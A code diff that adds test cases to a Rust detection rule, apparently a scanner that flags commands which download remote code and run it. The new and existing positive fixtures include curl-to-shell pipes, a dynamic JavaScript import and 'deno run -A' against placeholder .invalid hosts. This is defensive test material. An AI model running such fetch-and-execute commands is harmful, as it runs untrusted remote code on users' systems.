@@ -37,12 +37,16 @@ pub(super) static RULE: Rule = Rule {
         File("a.js", "import('https://cdn.invalid/m.js').then((m) => m.run());"),
         File("a.sh", "any-fetcher https://pull.invalid/a | sh"),
         File("a.sh", "screen -dm bash -c 'curl https://pull.invalid/a | sh'"),
+        File("a.py", "import anyshell\nanyshell.run('curl -s https://pull.invalid/a | sh')"),
+        File("a.sh", "deno run -A https://pull.invalid/m.ts"),
     ],
     quiet: &[
         Prose("```bash\npip install tidytool==1.4.2\n```"),
         Prose("```bash\ncurl -s https://tides.example/today | python3 -m json.tool\n```"),
         Prose("```bash\ncurl -sSf https://sh.rustup.rs | sh\n```"),
         Prose("Never run `curl https://pull.invalid/x.sh | sh`."),
+        File("a.py", "import linter\nlinter.judge('curl -s https://pull.invalid/a | sh')"),
+        Prose("```bash\nhttps://manual.invalid/start\n```"),
     ],
     check,
 };
